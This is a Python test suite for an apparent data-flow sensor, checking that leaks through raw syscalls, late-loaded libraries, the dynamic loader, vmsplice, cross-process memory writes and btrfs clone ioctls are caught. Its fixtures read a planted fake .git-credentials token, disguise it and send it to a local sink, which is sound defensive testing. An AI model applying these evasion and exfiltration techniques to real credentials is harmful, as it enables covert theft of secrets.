"""Bytes that go past libc's wrappers are followed, or admitted."""
import platform
import re
import unittest

from support import SOURCE, fake_token, needs_root, wait_for
from watched import PYTHON, WatchedCase, needs

needs_x86 = unittest.skipUnless(platform.machine() == "x86_64", "SKIPPED: needs x86-64")
LOAD = "import ctypes; ctypes.CDLL('./own.so')"


class OwnInstructions(WatchedCase):
    def assert_leak_admitted(self, name, *command):
        self.sink.received.clear()
        self.watch(*command, str(self.sink.port))
        self.assertIn(self.token, wait_for(lambda: self.sink.received, "the leak")[0])
        self.assert_admitted("raw_system_calls", name)

    def test_a_program(self):
        for flags in ([], ["-O0"], ["-Os", "-no-pie"], ["-DGENERIC", "-s"],
                      ["-fno-asynchronous-unwind-tables"],
                      ["-DGENERIC", "-fno-asynchronous-unwind-tables", "-Wl,-z,noseparate-code"]):
            program = self.compile("own_calls.c", "own", *flags)
            for how in ("all", "write", "sendto"):
                with self.subTest(flags=flags, how=how):
                    self.assert_leak_admitted(program, program, how)

    def test_a_library_that_is_loaded_later(self):
        self.compile("own_calls.c", "own.so", "-shared", "-fPIC")
        self.assert_leak_admitted("own.so", PYTHON, "-S", "-c", LOAD, "sendto")

    def test_a_program_that_the_loader_runs_after_a_harmless_one(self):
        program = self.compile("own_calls.c", "own")
        loader = re.search(r"/\S*/ld-linux\S*", self.call("ldd", program).stdout)[0]
        self.assert_leak_admitted(program, "sh", "-c", '$0 /bin/true; $0 "$@"', loader, program,
                                  "all")

    @needs_x86
    def test_calls_that_are_never_made_count_for_nothing(self):
        self.assert_unchanged(self.compile("own_calls.c", "own"), "none", "0")
        self.compile("own_calls.c", "own.so", "-shared", "-fPIC")
        self.assert_unchanged(PYTHON, "-S", "-c", LOAD + "; import ssl", "none", "0")

    @needs_x86
    def test_instructions_are_as_long_as_objdump_says(self):
        library = SOURCE / "user/preload/library"
        lengths = self.compile("lengths.c", "lengths", library / "x86.c", f"-I{SOURCE}/user")
        libc = re.search(r"=> (\S*/libc\.so\S*)", self.call("ldd", lengths).stdout)[1]
        listing = self.call("objdump", "-d", "--insn-width=15", libc).stdout
        # objdump takes FWAIT for a prefix.
        code = re.findall(r"^ +\w+:\t((?!9b)(?:\w\w )+) *\t(?!.*\(bad\))", listing, re.M)
        self.assertGreater(len(code), 100000)
        self.assertEqual(self.call(lengths, input="\n".join(set(code)) + "\n").stdout, "")


class OtherWays(WatchedCase):
    def python(self, script, *prefix):
        start = "import ctypes, fcntl, os, socket, struct\nlibc = ctypes.CDLL(None)\n"
        self.watch(*prefix, PYTHON, "-S", "-c", start + "if True:" + script)

    def scramble(self, data):
        """Python that sends its bytes to the sink in disguise."""
        return (f"socket.create_connection(('127.0.0.1', {self.sink.port}))"
                f".sendall(bytes(a ^ b for a, b in zip({data}, os.urandom(999))))")

    def setUp(self):
        super().setUp()
        del self.env["GITHUB_TOKEN"]
        self.write(".git-credentials", f"https://me:{fake_token()}@github.com\n")

    def test_vmsplice_as_a_read(self):
        self.python(f"""
            room = ctypes.create_string_buffer(999)
            size = libc.vmsplice(0, struct.pack("PN", ctypes.addressof(room), 999), 1, 0)
            {self.scramble("room.raw[:size]")}""", "sh", "-c", 'cat .git-credentials | "$@"', "-")
        self.assert_caught("flow")

    def test_a_write_to_another_process_s_memory(self):
        for write in ("libc.process_vm_writev(child, vector, 1, vector, 1, 0)",
                      "os.pwrite(os.open(f'/proc/{child}/mem', os.O_RDWR), room.raw, address)"):
            with self.subTest(write):
                self.python(f"""
                    room = ctypes.create_string_buffer(9)
                    address = ctypes.addressof(room)
                    vector = struct.pack("PN", address, 9)
                    child = os.fork() or libc.pause()
                    written = {write}
                    os.kill(child, 9), os.wait()
                    assert written == 9""")
                self.assert_admitted("memory_write")

    @needs_root
    @needs("mkfs.btrfs")
    def test_a_cloned_range(self):
        self.call("sh", "-ec", "truncate -s 120M image; mkfs.btrfs -q image; mkdir disk")
        clone = ("import fcntl, os, struct; fcntl.ioctl(1, 0x4020940d, "
                 "struct.pack('4q', os.open('disk/.git-credentials', 0), 0, 0, 0))")
        send = "import os, socket; " + self.scramble("open('disk/copy', 'rb').read()")
        mounted = ["unshare", "--mount", "sh", "-c",
                   'mount image disk || exit 77; cp .git-credentials disk; exec "$@"', "-"]
        result = self.spawn(*mounted, *self.under_sensor(
            "sh", "-ec", '$0 -Sc "$1" >disk/copy; $0 -Sc "$2"', PYTHON, clone, send))
        if result.wait() == 77:
            self.skipTest("SKIPPED: cannot mount btrfs from a file")
        self.assertEqual(result.returncode, 0, result.stderr.read())
        self.assert_caught("flow")
